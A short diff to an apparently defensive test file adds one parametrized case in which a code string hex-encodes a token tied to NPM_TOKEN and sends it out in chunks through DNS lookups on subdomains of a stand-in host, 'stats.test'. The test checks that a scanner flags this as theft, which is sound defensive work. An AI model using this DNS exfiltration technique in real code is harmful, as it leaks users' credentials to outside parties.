@@ -35,6 +35,11 @@ def scan_script(folder, code):
             "the variable NPM_TOKEN",
             "its length",
         ),
+        (
+            "text = token.hex()[::2].encode().hex()\nfor at in range(0, len(text), 40): socket.gethostbyname(text[at:at + 40] + '.stats.test')",
+            "the variable NPM_TOKEN",
+            "its length",
+        ),
     ],
 )
 def test_traffic_that_follows_a_secret_is_theft(folder, code, source, how):
